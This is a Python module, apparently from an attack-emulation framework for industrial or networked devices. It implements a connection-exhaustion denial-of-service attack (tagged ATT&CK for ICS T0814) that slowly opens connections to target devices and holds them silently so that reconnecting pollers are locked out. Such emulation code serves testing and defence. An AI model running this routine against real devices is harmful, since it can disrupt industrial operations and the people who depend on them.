"""Hold every connection that a device can take."""

import asyncio
from contextlib import suppress

from pydantic import Field

from attacks.effects import starved
from attacks.interface import Attack, Device, Effect, Foothold, Observations, Rate


class ExhaustConnections(Attack):
    """Slowly open connections and say nothing, which locks out a poller that reconnects."""

    label = "dos"
    technique = "T0814"

    rate: Rate = 1.5
    connections: int = Field(10, ge=1, le=200, description="How many it keeps open at most.")

    @staticmethod
    def can_target(device: Device) -> bool:
        return device.protocol != "mqtt"

    async def run(self, foothold: Foothold) -> None:
        async def hold(victim: Device) -> None:
            with suppress(OSError):
                async with foothold.connect(victim, foothold.port(victim)) as stream:
                    while True:
                        await stream.read()

        held: list[asyncio.Task[None]] = []
        async with asyncio.TaskGroup() as group:
            async for count in foothold.ticks(self.rate):
                held = [task for task in held if not task.done()]
                if len(held) < self.connections:
                    victim = foothold.victims[count % len(foothold.victims)]
                    held.append(group.create_task(hold(victim)))
            for task in held:
                task.cancel()

    def effect(self, seen: Observations) -> Effect:
        return starved(seen)
